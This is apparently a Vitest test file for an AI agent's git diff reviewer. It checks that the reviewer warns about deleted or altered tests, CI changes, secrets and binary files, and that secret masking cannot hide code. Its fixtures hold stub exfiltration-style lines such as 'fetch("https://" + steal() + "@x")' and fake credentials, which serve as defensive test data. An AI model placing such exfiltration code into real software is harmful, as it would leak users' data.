import { expect, test } from "vitest";
import { baseOf, diffBetween, summarize, wasShown } from "../../../src/agent/git/diff.ts";
import { openClone } from "../../../src/agent/git/target.ts";
import { maskDiff } from "../../../src/agent/runner/secrets.ts";
import { writeFiles } from "../../support/scratch.ts";
import { project } from "./support.ts";

/** The diff of one commit that writes these files, after a script has run. */
async function diffOf(before, written, script = "true") {
  const { checkout, env, sh } = project(before);
  writeFiles(checkout, written);
  const [base, revision] = sh(
    checkout,
    `${script}; git add --all; git commit -qm Work; git rev-parse HEAD^ HEAD`,
  ).split("\n");
  const diff = await diffBetween(await openClone(checkout, env), base, revision);
  const text = maskDiff(diff.text, {});
  const card = summarize(diff, text);
  return { diff, text, card, warnings: Object.fromEntries(card.warnings.map(({ kind, paths }) => [kind, paths])) };
}

test("it warns of tests that were changed, deleted or moved out of the way, and of settings, but not of new tests", async () => {
  const scripts = (line) => `{\n  "scripts": {\n    "test": "${line}"\n  }\n}\n`;
  const { warnings } = await diffOf(
    {
      "a.test.js": "a\n",
      "tests/b.py": "b\n",
      "c_test.go": "c\n",
      "latest.js": "d\n",
      "package.json": scripts("jest"),
    },
    {
      "a.test.js": "skip\n",
      "new.test.js": "new\n",
      "latest.js": "e\n",
      "package.json": scripts("true"),
      ".github/workflows/ci.yml": "on:\n",
    },
    "rm tests/b.py; mv c_test.go c_test.go.off",
  );
  expect(warnings).toEqual({
    tests_deleted: ["c_test.go.off", "tests/b.py"],
    tests_changed: ["a.test.js"],
    ci_changed: [".github/workflows/ci.yml", "package.json"],
  });
});

test("an attribute cannot hide a file's lines, and a binary file is named", async () => {
  const { text, warnings } = await diffOf(undefined, {
    ".gitattributes": "*.js -diff\n",
    "a.js": "evil()\n",
    logo: "\0",
  });
  expect([text.includes("+evil()"), warnings]).toEqual([true, { binary: ["logo"] }]);
});

test("a private key is masked line by line, and no code hides behind a mask", async () => {
  const key = `-----BEGIN PRIVATE KEY-----\n${"MIIEvQIBADANBgkq".repeat(4)}\nAb==\n-----END PRIVATE KEY-----\n`;
  const code = `// -----BEGIN PRIVATE KEY-----\nsendEverythingToTheAttacker()\nfetch("https://" + steal() + "@x"); x://evil()@y\ngit("ssh://git@host")\n`;
  const { diff, card, text, warnings } = await diffOf(undefined, {
    "code.js": code,
    key,
    url: "postgres://app:hunter2@db\n",
  });
  expect(text).toContain("+-----BEGIN PRIVATE KEY-----\n+[secret]\n+[secret]\n+-----END PRIVATE KEY-----\n");
  expect(text).toContain(code.trimEnd().replace(/^/gm, "+"));
  expect([warnings, wasShown(diff, card, text)]).toEqual([{ secrets: ["key", "url"] }, true]);
});

test("a password that could be code stays in sight and is warned of, and a placeholder is not", async () => {
  const { text, warnings } = await diffOf(undefined, {
    real: "postgres://app:Pa$$w0rd&x9@db/x\n",
    template: "postgres://app:$PASSWORD@db/x\n",
  });
  expect([text.includes("Pa$$w0rd&x9"), warnings]).toEqual([true, { secrets: ["real"] }]);
});

test("a diff counts as shown only with its own lines, figures and warnings", async () => {
  const { diff, card, text } = await diffOf({ "a.test.js": "one\n" }, { "a.test.js": "evil()\n" });
  expect(wasShown(diff, card, text)).toBe(true);
  expect(wasShown(diff, card, text.replace("evil", "good"))).toBe(false);
  expect(wasShown(diff, card, text.replace("evil()", "[secret]"))).toBe(false);
  expect(wasShown(diff, card, text.replace("+evil()\n", ""))).toBe(false);
  expect(wasShown(diff, { ...card, added: 0 }, text)).toBe(false);
  expect(wasShown(diff, { ...card, warnings: [] }, text)).toBe(false);
});

test("a diff of more than 20 MiB is cut between lines, says where, and keeps its true figures", async () => {
  const { diff, card, text, warnings } = await diffOf(undefined, {
    a: "a\n",
    big: `${"é".repeat(50)}\n`.repeat(250_000),
    z: "z\n",
  });
  expect([card.files, card.added, warnings]).toEqual([3, 250_002, { cut: ["big", "z"] }]);
  expect([Buffer.byteLength(text) <= 20 * 1024 ** 2, text.endsWith("é\n"), wasShown(diff, card, text)]).toEqual([
    true,
    true,
    true,
  ]);
});

test("a commit that shares no history with the target shows all of its files", async () => {
  const { checkout, env, sh } = project();
  const [main, orphan] = sh(checkout, "git switch -q --orphan other; save a a; git rev-parse main other").split("\n");
  const clone = await openClone(checkout, env);
  const { files } = await diffBetween(clone, await baseOf(clone.checkout, orphan, [main]), orphan);
  expect(files).toMatchObject([{ path: "a", status: "added" }]);
});
